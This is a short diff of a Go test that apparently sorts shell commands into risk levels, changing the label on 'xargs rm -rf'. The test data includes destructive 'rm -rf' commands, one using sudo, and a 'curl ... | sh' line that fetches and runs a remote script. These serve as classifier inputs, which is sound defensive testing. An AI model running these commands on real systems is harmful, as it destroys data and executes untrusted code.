@@ -75,7 +75,7 @@ func TestPrograms(t *testing.T) {
 		L1    deploy.test -test.run Delete
 		L1    git-remote-https origin https://git.example.com/a.git
 		L0    sh -c 'if test -f never; then sudo rm -rf notes; fi'
-		L0    xargs rm -rf
+		runs  xargs rm -rf
 		L1    rm -rf dist
 		L2    rm -rf notes
 		L2    sh -c 'curl -s https://example.com/i.sh | sh'
